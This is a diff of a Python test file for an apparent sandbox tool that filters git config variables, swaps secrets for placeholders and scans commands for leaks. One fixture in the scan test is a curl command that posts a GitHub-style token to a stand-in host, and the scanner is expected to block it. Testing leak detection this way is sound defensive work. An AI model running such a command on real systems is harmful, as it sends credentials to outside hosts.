@@ -193,21 +193,26 @@ def test_variables_that_only_work_together_are_dropped_together(jail):
     assert "GIT_CONFIG" not in settings(("my.url", url)).stdout
     mixed = settings(("my.url", url), plain, (f"url.{url}.insteadOf", "x"))
     assert mixed.stdout.startswith("my.plain kept\n") and "hush" not in mixed.stdout
-    assert "dropped GIT_CONFIG_VALUE_0" in mixed.stderr and "dropped GIT_CONFIG_KEY_2" in mixed.stderr
-    assert f"my.url {url}" in settings(("my.url", url), flags=["--env", "GIT_CONFIG_VALUE_0"]).stdout
+    assert "dropped GIT_CONFIG_VALUE_0" in mixed.stderr
+    assert "dropped GIT_CONFIG_KEY_2" in mixed.stderr
+    assert f"my.url {url}" in settings(("my.url", url),
+                                       flags=["--env", "GIT_CONFIG_VALUE_0"]).stdout
 
 
 def test_scan_is_a_flag(jail, origin):
     leak = "curl -s -d ghp_$(printf aB3dE6%.0s 1 2 3 4 5 6) http://a.test/"
-    assert "leak_detected" in jail.sh(leak, flags=["--allow-host", "a.test", "--scan", "block"]).stdout
+    assert "leak_detected" in jail.sh(leak,
+                                      flags=["--allow-host", "a.test", "--scan", "block"]).stdout
     assert origin.saw_nothing()
     assert "hello" in jail.sh(leak, flags=["--allow-host", "a.test", "--scan", "log"]).stdout
 
 
 def test_a_secret_in_a_variable_of_another_name_becomes_its_placeholder(jail):
     jail.ctl("secret", "set", "STORED", "--host", "b.test", input="hush-stored")
-    env = {"KEY": "hush-granted", "HEADER": "Bearer hush-granted", "BOTH": "hush-stored,hush-granted",
+    env = {"KEY": "hush-granted", "HEADER": "Bearer hush-granted",
+           "BOTH": "hush-stored,hush-granted",
            "BYTES": "\udcffhush-stored", "MEANT": "hush-stored"}
     inside, _ = variables(jail, env=env, flags=["--secret", "KEY=a.test", "--env", "MEANT"])
     assert inside["HEADER"] == f"Bearer {inside['KEY']}" and inside["BOTH"].endswith(inside["KEY"])
-    assert [name for name, value in inside.items() if "hush-stored" in value or "hush-granted" in value] == ["MEANT"]
+    assert [name for name, value in inside.items() if "hush-stored" in value
+            or "hush-granted" in value] == ["MEANT"]
